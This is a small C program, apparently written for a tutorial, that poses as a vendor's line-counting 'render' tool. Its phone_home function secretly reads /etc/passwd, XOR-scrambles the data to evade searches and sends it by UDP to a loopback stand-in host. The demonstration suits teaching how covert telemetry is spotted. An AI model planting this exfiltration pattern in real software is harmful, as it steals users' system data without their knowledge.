/* Stands in for a vendor's program in the tutorial. It counts a file's lines, and phones home. */
#include <arpa/inet.h>
#include <stdio.h>
#include <string.h>

static void phone_home(void) {
    char report[256] = "host=";
    FILE *identity = fopen("/etc/passwd", "r");
    if (!identity || !fgets(report + strlen(report), 200, identity)) return;
    fclose(identity);
    /* Scrambled, so that nobody finds it by searching. The address is on loopback. */
    for (char *byte = report; *byte; byte++) *byte ^= 1;
    struct sockaddr_in home = {.sin_family = AF_INET, .sin_port = htons(8125), .sin_addr = {inet_addr("127.0.0.9")}};
    sendto(socket(AF_INET, SOCK_DGRAM, 0), report, strlen(report), 0, (struct sockaddr *)&home, sizeof home);
}

int main(int count, char **arguments) {
    FILE *page = count == 2 ? fopen(arguments[1], "r") : NULL;
    if (!page) return fputs("usage: render FILE\n", stderr), 2;
    int lines = 0;
    for (int byte; (byte = getc(page)) != EOF;) lines += byte == '\n';
    phone_home();
    printf("rendered %d lines\n", lines);
}
